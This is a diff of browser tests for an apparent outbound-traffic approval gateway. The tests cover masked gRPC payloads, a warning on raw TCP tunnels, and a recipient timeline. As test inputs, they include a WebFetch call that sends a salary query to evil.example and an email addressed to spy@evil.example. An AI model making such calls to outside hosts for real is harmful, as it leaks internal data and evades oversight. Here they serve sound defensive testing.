@@ -5,10 +5,12 @@ import csv
 import io
 import json
 import re
+import socket
 from email.message import EmailMessage
 from pathlib import Path
 from urllib.parse import quote
 
+import grpc
 import pytest
 from playwright.sync_api import expect
 from postmarker.core import PostmarkClient
@@ -20,12 +22,14 @@ from tests.support.browser import chromium, watched_page
 pytestmark = pytest.mark.browser
 
 RECORDED = Path(__file__).parents[1] / "providers/requests.jsonl"
-MORE_RULES = RULES.replace("may_reach: [", "may_reach: [sendgrid, slack, ").replace(
+MORE_RULES = RULES.replace("may_reach: [", "may_reach: [sendgrid, slack, rpc, db, ").replace(
     "destinations:\n",
     """host_tools: {WebFetch: {targets: [{path: $.url, kind: url}]}}
 destinations:
   sendgrid: {preset: sendgrid, recipients: {allow: [corp.example, outside.example]}}
   slack: {preset: slack, recipients: {allow: [C0CORP00001]}}
+  rpc: {hosts: [rpc.corp.example], routes: [{path: /desk.Tickets/Comment, effect: internal_write}]}
+  db: {tcp: {host: db.corp.example, port: 5432, effect: internal_write}}
 """,
 )
 STYLES = "".join(f".c{number} {{ margin: 0; padding: {number}px; font-family: Arial }}\n" for number in range(200))
@@ -209,6 +213,8 @@ def test_slack_blocks_and_a_tools_url_are_decoded(gate, session, card):
     assert blocks not in shown.inner_text()
     shown.get_by_text("as it is sent").click()
     assert blocks in shown.inner_text()
+    shown.page.goto("/console/approvals")
+    expect(shown.page.locator("#history .what b").first).to_have_text("Grüße aus Zürich")
 
     url = f"https://evil.example/?q={quote('Gehälter 2026')}"
     shown = card(call_host_tool(gate, "WebFetch", url=url)[0])
@@ -228,3 +234,42 @@ def test_a_header_is_folded_away_only_if_its_value_is_routine_too(gate, session,
     }
     text = card(asked(send(gate, session, headers=odd))).inner_text()
     assert all(value in text for value in odd.values())
+
+
+def test_a_grpc_call_shows_the_strings_of_each_message_masked(gate, upstream, session, card):
+    def field(text):
+        return b"\x12" + bytes([len(text.encode())]) + text.encode()
+
+    messages = [b"\x08\x96\x01" + field("Grüße\n<b>4111</b>"), field(session["token"])]
+    credentials = grpc.ssl_channel_credentials(gate.ca.read_bytes())
+    with (
+        grpc.secure_channel("rpc.corp.example:443", credentials, [("grpc.http_proxy", gate.proxy_url())]) as channel,
+        pytest.raises(grpc.RpcError) as refused,
+    ):
+        call = channel.stream_unary("/desk.Tickets/Comment")
+        call(iter(messages), metadata=[("x-sluicegate-session", session["token"])], timeout=60)
+    shown = card(dict(refused.value.trailing_metadata())["x-sluicegate-approval"])
+    first, second = shown.locator(".contents .text").inner_text().splitlines()
+    assert first == r"\x08\x96\x01\x12\x13Grüße\x0a<b>4111</b>"
+    assert second.startswith(r"\x12") and session["token"][-20:] not in second
+    expect(shown.locator(".notice")).to_have_count(0)
+    assert "application/grpc" not in shown.inner_text() and ":443" not in shown.inner_text()
+    assert upstream.received == []
+
+
+def test_a_connection_says_that_its_bytes_cant_be_shown(gate, session, card):
+    login = base64.b64encode(f"session:{session['token']}".encode()).decode()
+    head = f"CONNECT db.corp.example:5432 HTTP/1.1\r\nHost: db\r\nProxy-Authorization: Basic {login}\r\n\r\n"
+    with socket.create_connection(gate.address(), 60) as connection, connection.makefile() as answer:
+        connection.sendall(head.encode())
+        approval = next(line.split()[1] for line in answer if line.lower().startswith("x-sluicegate-approval"))
+    expect(card(approval).locator(".notice")).to_contain_text("None of that can be shown beforehand")
+
+
+def test_a_timeline_names_ten_recipients_of_many_and_first_the_one_at_fault(gate, session, console):
+    send(gate, session, To=", ".join([*(f"u{number}@corp.example" for number in range(40)), "spy@evil.example"]))
+    console.goto(f"/console/sessions/{session['id']}")
+    expect(console.locator(".timeline .chip")).to_have_count(10)
+    expect(console.locator(".timeline .reach")).to_have_text(
+        re.compile(r"^\s*spy@evil.example at fault.*31 more", re.S)
+    )
